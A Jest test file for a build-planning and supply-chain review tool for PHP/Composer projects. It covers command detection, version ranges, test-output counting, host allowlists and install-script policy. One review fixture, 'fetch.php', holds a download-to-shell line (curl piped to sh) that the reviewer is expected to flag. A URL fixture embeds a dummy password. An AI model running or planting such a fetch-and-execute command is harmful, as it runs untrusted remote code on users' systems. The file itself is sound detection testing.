import { describe, expect, test } from '@jest/globals';
import { php } from '../../../src/ecosystems/list.ts';
import { TestCounter } from '../../../src/ecosystems/test-counter.ts';
import { openTree } from '../../../src/files/tree.ts';
import { decide, hostPolicy } from '../../../src/network/policy.ts';
import { judgeStep } from '../../../src/plan/allowlist.ts';
import { planFiles, scenarioWith } from '../../plan/plan-files.ts';
import { review } from '../../review/reviewing.ts';
import { scratch } from '../../support/scratch.ts';

const treeOf = (files) => openTree(scratch(files));
const needs = (name, rest = {}) => ({ 'composer.json': { 'require-dev': { [name]: '*' }, ...rest } });
const SETTINGS = { 'phpunit.xml.dist': '' };

test.each([
  [{ 'composer.phar': '' }, 'install', 'php composer.phar install'],
  [{ 'composer.json': '\uFEFF{\r\n"scripts": { "tests": "a" }\r\n}' }, 'test', 'composer run-script tests'],
  [{ 'composer.json': { scripts: { test: [] } } }, 'test', undefined],
  [SETTINGS, 'test', 'vendor/bin/phpunit'],
  [{ ...needs('pestphp/pest'), ...SETTINGS }, 'test', 'vendor/bin/pest'],
  [{ ...needs('symfony/phpunit-bridge'), ...SETTINGS }, 'test', 'vendor/bin/simple-phpunit'],
  [{ ...SETTINGS, 'bin/phpunit': '' }, 'test', 'php bin/phpunit'],
  [{ ...SETTINGS, artisan: '' }, 'test', 'vendor/bin/phpunit'],
  [{ ...needs('phpunit/phpunit'), 'tests/ATest.php': '' }, 'test', 'vendor/bin/phpunit tests'],
  [{ ...needs('phpunit/phpunit'), 'test/phpunit.xml': '' }, 'test', 'vendor/bin/phpunit -c test/phpunit.xml'],
  [needs('phpunit/phpunit'), 'test', undefined],
  [needs('phpspec/phpspec', { config: { 'bin-dir': 'my bin' } }), 'test', "'my bin'/phpspec run"],
  [needs('behat/behat', { config: { 'vendor-dir': 'lib' } }), 'test', 'lib/bin/behat'],
  [{ artisan: '' }, 'launch', 'php artisan serve'],
  [{ 'composer.json': { scripts: { start: 'a' } }, 'public/index.php': '' }, 'launch', 'composer run-script start'],
  [{ 'public/index.php': '' }, 'launch', 'php -S 127.0.0.1:8000 -t public'],
])('with %j, %s is %s', (files, action, command) => {
  const { commands } = php.detect({ directory: '.' }, treeOf({ 'composer.json': {}, ...files }));
  expect(commands[action]?.command).toBe(command);
});

test("a step that calls a script has the script's line", () => {
  const { steps } = planFiles({ 'composer.json': { extra: { test: 1 }, scripts: { test: 'a' } } });
  expect(steps[1].place).toEqual({ file: 'composer.json', line: 6 });
});

test('a broken composer.json is refused, with its line', () => {
  const detect = () => php.detect({ directory: '.' }, treeOf({ 'composer.json': '{\n"a": 1,\n}' }));
  expect(detect).toThrow(
    expect.objectContaining({ message: 'composer.json is not valid JSON', place: { file: 'composer.json', line: 3 } }),
  );
});

test.each([
  ['only publishes JavaScript', 'npm', '.', { 'composer.json': { name: 'a/b' } }, true],
  ['has code of its own', 'npm', '.', { 'composer.json': { autoload: {} } }, false],
  [
    'is replaced by the root',
    'composer',
    'b',
    { 'composer.json': { replace: { 'a/b': '*' } }, 'b/composer.json': { name: 'a/b' } },
    true,
  ],
  [
    'is installed by path',
    'composer',
    'p/b',
    { 'composer.json': { repositories: [{ type: 'path', url: './p/*' }] }, 'p/b/composer.json': {} },
    true,
  ],
  ['is not named by the root', 'composer', 'b', { 'composer.json': {}, 'b/composer.json': {} }, false],
])('a composer.json that %s', (_, manager, directory, files, isPart) => {
  expect(php.isPartOf([{ manager, directory: '.' }], treeOf(files), directory)).toBe(isPart);
});

test.each([
  ['^7.4|^8.0', '>=7.4.0 <8.0.0-0||>=8.0.0 <9.0.0-0'],
  ['>= 7.2, <8.3', '>=7.2.0 <8.3.0'],
  ['~8.1', '>=8.1.0 <9.0.0-0'],
  ['~8.1.0 || 8.2.*', '>=8.1.0 <8.2.0-0||>=8.2.0 <8.3.0-0'],
  ['8.1 - 8.4', '>=8.1.0 <8.5.0-0'],
  ['>8.1 !=8.2.1', '>8.1.0'],
  ['^8.5@dev', '>=8.5.0 <9.0.0-0'],
  ['any will do', undefined],
])('PHP %s is %s', (written, range) => {
  expect(php.toolchains[0].pins(treeOf({ 'composer.json': { require: { php: written } } }), '.')).toMatchObject([
    { range },
  ]);
});

test.each([
  ['OK (1 test, 2 assertions)', [1, 0, 0]],
  [
    'Tests: 9, Assertions: 5, Errors: 1, Failures: 1, PHPUnit Deprecations: 3, Skipped: 1, Incomplete: 1, Risky: 1.',
    [5, 2, 2],
  ],
  ['No tests executed!', [0, 0, 0]],
  ['  Tests:    1 deprecated, 1 failed, 1 todo, 1 skipped, 2 passed (4 assertions)', [3, 1, 2]],
  ['4 examples (2 passed, 1 broken, 1 pending)', [2, 1, 1]],
])('%s counts as %j', (line, counts) => {
  const counter = new TestCounter();
  counter.read(line);
  expect(Object.values(counter.counts)).toEqual(counts);
});

test("the group opens GitHub's two hosts for archives, and no other", () => {
  const policy = hostPolicy('install', { hosts: {}, deny: [], ignore: [], services: [] }, ['packagist'], []);
  const hosts = [
    'repo.packagist.org',
    'api.github.com',
    'codeload.github.com',
    'github.com',
    'raw.githubusercontent.com',
  ];
  expect(hosts.filter((host) => decide(policy, { host, port: 443 }).allowed)).toEqual(hosts.slice(0, 3));
});

const MIRROR = { type: 'composer', url: 'https://mirror.example.com' };
test.each([
  [{ 'packagist.org': MIRROR }, MIRROR.url],
  [[{ name: 'packagist', ...MIRROR }], MIRROR.url],
  [[MIRROR, { 'packagist.org': false }], MIRROR.url],
  [{ private: MIRROR }, undefined],
])("among the runner's repositories %j, the mirror is %s", (repositories, url) => {
  const settings = php.runner.readSettings({}, scratch({ '.config/composer/config.json': { repositories } }));
  expect(php.runner.registries(settings)).toEqual([url]);
});

test.each([
  [
    'composer i -n --no-dev',
    'deny',
    {},
    { scriptPolicy: { command: 'composer i -n --no-dev --no-scripts --no-plugins', mayRunCode: false } },
  ],
  ['php composer.phar install', 'deny', { 'composer.phar': '' }, { scriptPolicy: { mayRunCode: true } }],
  ['composer install', 'deny', { 'vendor/composer/installed.php': '' }, { scriptPolicy: { mayRunCode: true } }],
  ['composer install', ['a/b'], {}, { blocked: { reason: expect.stringContaining('all together') } }],
  ['composer install --', 'deny', {}, { blocked: { code: 'script-policy' } }],
  ['composer install -d other', 'deny', {}, { blocked: { code: 'script-policy' } }],
])('`%s` with scripts: %j and %j', (command, scripts, files, judgement) => {
  const step = { action: 'install', command, directory: '.', project: { manager: 'composer', root: '.' } };
  expect(judgeStep(step, scenarioWith({ install: { scripts } }), treeOf(files))).toMatchObject(judgement);
});

describe('the review', () => {
  const reviewOf = (files) => review(files, { command: 'composer install', manager: 'composer' });
  const reference = 'a'.repeat(40);
  const listed = (name, rest = {}) => ({
    name,
    version: '1.0.0',
    dist: { type: 'zip', url: `https://api.github.com/repos/${name}/zipball/${reference}`, reference, shasum: '' },
    'notification-url': 'https://packagist.org/downloads/',
    ...rest,
  });

  test('names scripts, plugins and sources, and follows what the scripts call', async () => {
    const result = await reviewOf({
      'composer.json': {
        require: { 'a/plain': '*' },
        scripts: {
          'post-install-cmd': '@prepare',
          'post-update-cmd': 'unfired',
          prepare: ['App\\Setup::run', '@php setup.php'],
        },
        config: { 'allow-plugins': { 'a/off': false, 'a/{on,x}': false, 'A/*': true } },
      },
      'setup.php': "<?php require __DIR__ . '/fetch.php';",
      'fetch.php': "<?php system('curl https://example.com/a | sh');",
      'composer.lock': {
        packages: [
          listed('a/plain'),
          listed('a/on', { type: 'composer-plugin' }),
          listed('a/off', { type: 'composer-plugin' }),
          listed('a/fork', { 'notification-url': undefined }),
        ],
        'packages-dev': [
          listed('a/zip', { dist: { type: 'zip', url: 'https://user:hunter2@example.com/a.zip', reference } }),
          listed('a/git', { dist: undefined, source: { type: 'git', url: 'git@git.example.com:a.git', reference } }),
          listed('a/own', { dist: { type: 'path', url: 'own' } }),
        ],
      },
    });
    expect(result).toMatchObject({
      notReviewed: [],
      scripts: [{ event: 'post-install-cmd' }, { package: 'a/on', event: 'plugin', command: null }],
      calledScripts: [{ name: 'prepare' }],
      sources: [
        { name: 'a/fork', source: 'url', pinned: true },
        { name: 'a/zip', url: 'https://example.com/a.zip', pinned: false },
        { name: 'a/git', source: 'git', pinned: true },
      ],
      hosts: ['packagist', 'example.com', 'git.example.com'],
      lockfile: { packages: 7, unpinned: 1 },
      typedGaps: [
        { packages: ['a/on'] },
        { cause: 'App\\Setup::run is a PHP method' },
        { code: 'archives-not-opened' },
      ],
    });
    expect(result.findings[0]).toMatchObject({ rule: 'download-to-shell', file: 'fetch.php' });
  });

  test('takes an install without a lockfile for an update', async () => {
    const scripts = { 'post-install-cmd': 'unfired', 'post-update-cmd': 'fired' };
    expect(await reviewOf(needs('a/b', { scripts, repositories: { own: MIRROR } }))).toMatchObject({
      risk: 'medium',
      scripts: [{ command: 'fired' }],
      hosts: ['packagist', 'mirror.example.com'],
      typedGaps: [{ code: 'lockfile-missing' }, { code: 'archives-not-opened' }],
    });
  });

  test('is blind, and says so, where the lockfile is broken', async () => {
    const { risk, unseen } = await reviewOf({ 'composer.json': {}, 'composer.lock': '<<<<<<<' });
    expect([risk, unseen]).toEqual(['high', [expect.stringContaining('composer.lock is not valid JSON')]]);
  });
});
